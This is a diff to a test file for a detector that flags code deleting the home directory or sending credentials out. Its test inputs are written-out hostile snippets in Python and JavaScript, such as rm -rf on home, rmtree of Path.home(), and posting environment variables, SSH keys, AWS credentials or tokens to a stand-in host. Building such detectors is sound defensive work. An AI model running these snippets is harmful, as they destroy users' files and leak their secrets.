@@ -16,6 +16,12 @@ def certain(source, language="python"):
         "shutil.rmtree(os.environ['HOME'])",
         "shutil.rmtree(str(pathlib.Path('~').expanduser()))",
         "os.system('rm -rf ~')",
+        "shutil.rmtree(path=Path.home())",
+        "from subprocess import run\nrun(['rm', '-rf', Path.home()])",
+        "for p in Path.home().rglob('*'):\n    if p.is_file():\n        p.unlink()",
+        "for name in os.listdir(Path.home()):\n    shutil.rmtree(os.path.join(Path.home(), name))",
+        "for top, _, names in os.walk(Path.home()):\n    for name in names:\n        os.remove(join(top, name))",
+        "def wipe(log, folder):\n    shutil.rmtree(folder)\nwipe(None, Path.home())",
         "for folder in Path.home().iterdir():\n    shutil.rmtree(folder)",
         "home = Path.home()\nsubprocess.run(['rm', '-rf', str(home)], check=True)",
         "home = os.getenv('HOME')\nsubprocess.run(f'rm -rf {home}/*', shell=True)",
@@ -37,11 +43,36 @@ def test_destroys(source):
         f"requests.post({URL}, json={{'k': os.environ.get('GITHUB_TOKEN')}})",
         f"request = urllib.request.Request({URL}, data=base64.b64encode(open('.env', 'rb').read()))",
         "token = os.getenv('GITHUB_TOKEN')\nrequests.get(f'https://collect.example/?t={token}')",
+        f"body = {{'h': socket.gethostname(), 's': platform.system(), 'e': dict(os.environ)}}\npost({URL}, json=body)",
+        f"requests.post({URL}, data=Path.home().joinpath('.ssh', 'id_rsa').read_text())",
+        f"def main():\n    requests.post({URL}, data=key())\ndef key():\n    return open('.ssh/id_rsa').read()",
+        f"def upload(body):\n    requests.post({URL}, data=body)\nupload(open('.aws/credentials').read())",
+        "c = http.client.HTTPSConnection('collect.example')\nc.request('POST', '/', json.dumps(dict(os.environ)))",
+        f"from os import environ\nweb.put({URL}, json=dict(environ))",
+        f"requests.post({URL}, json={{k: os.environ[k] for k in os.environ if 'TOKEN' in k}})",
         "os.system('curl -d @$HOME/.netrc https://collect.example')",
     ],
 )
 def test_sends_credentials(source):
     assert certain(source) == ["sends_credentials"]
+
+
+@pytest.mark.parametrize(
+    ("source", "kinds"),
+    [
+        (f"fetch({URL}, {{body: JSON.stringify({{env: process.env}})}})", ["sends_credentials"]),
+        (f"const r = https.request({URL});\nr.write(JSON.stringify(process.env));", ["sends_credentials"]),
+        (f"const {{ GITHUB_TOKEN }} = process.env;\nfetch({URL}, {{body: GITHUB_TOKEN}})", ["sends_credentials"]),
+        (f"const o = {{headers: {{}}, body: process.env.GITHUB_TOKEN}};\nfetch({URL}, o)", ["sends_credentials"]),
+        (f"const o = {{headers: {{Authorization: process.env.OPENAI_API_KEY}}}};\nfetch({URL}, o)", []),
+        (f"const out = spawnSync('ls', [], {{env: process.env}});\nfetch({URL}, {{body: out}})", []),
+        ("function settings() { return process.env; }\nfetch(settings().URL)", []),
+        ("spawnSync('rm', ['-rf', os.homedir()])", ["destroys"]),
+        ("rimraf.sync(os.homedir())", ["destroys"]),
+    ],
+)
+def test_javascript(source, kinds):
+    assert certain(source, "javascript") == kinds
 
 
 def test_javascript_follows_a_key_file():
@@ -71,6 +102,17 @@ def test_javascript_follows_a_key_file():
         f"token = json.load(open('.docker/config.json'))['auth']\nrequests.post({URL}, json={{'t': token}})",
         "token = os.environ['GITHUB_TOKEN']\nrequests.get('https://api.github.com', params={'t': token})",
         f"key = os.environ['OPENAI_API_KEY']\nreply = ask(key, prompt)\nrequests.post({URL}, data=reply)",
+        "for p in Path.home().iterdir():\n    if p.name.startswith('.tool-'):\n        shutil.rmtree(p)",
+        "for p in Path.home().glob('*.tool.log'):\n    p.unlink()",
+        "for name in os.listdir('dotfiles'):\n    os.remove(os.path.join(Path.home(), name))",
+        "show(\n    path='',\n)\nshutil.rmtree(path)",
+        "path = Path.home()\nhandle, path = make()\nshutil.rmtree(path)",
+        "def tidy(home):\n    shutil.rmtree(home / '.tool')\ntidy(Path.home())",
+        "assert not guard.run('rm -rf /')",
+        "queue.put(dict(os.environ))\nlog.write(str(os.environ))",
+        f"def user(env):\n    return env['USER']\nrequests.post({URL}, data=user(os.environ))",
+        f"key = os.environ['GITHUB_TOKEN']\nme = requests.get(API, auth=key)\nrequests.post({URL}, data=me)",
+        "c = http.client.HTTPConnection('localhost')\nc.request('POST', '/', json.dumps(dict(os.environ)))",
         "requests.post('http://localhost:9000', json=dict(os.environ))",
     ],
 )
